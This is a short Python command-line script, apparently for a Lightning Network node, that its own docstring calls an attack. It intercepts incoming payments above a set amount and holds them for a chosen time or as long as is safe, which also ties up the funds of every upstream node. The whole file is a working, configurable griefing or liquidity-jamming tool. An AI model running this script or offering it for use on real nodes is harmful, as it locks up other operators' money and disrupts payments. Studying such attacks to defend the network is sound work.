#!/usr/bin/env python3
"""An attack: hold large payments for a while, and with them the money of every node upstream."""

import gpd

parser = gpd.parser(__doc__)
parser.add_argument("--over", type=int, default=5000, metavar="SAT", help="hold payments of more than this")
parser.add_argument("--seconds", type=float, default=20, help="for this long; 0 is as long as is safe")
args = parser.parse_args()
if not 0 <= args.seconds < float("inf"):
    parser.error("--seconds must be 0 or more")

node = gpd.Interceptor(args, watch=gpd.pb.WATCH_PAYMENT)
for kind, attempt in node:
    if kind != "attempt":
        continue
    if attempt.incoming.amount_msat > 1000 * args.over:
        node.hold(attempt, args.seconds)
        print(f"holding {attempt.payment_hash}, until height {attempt.hold_until_height} at most", flush=True)
    else:
        node.allow(attempt)
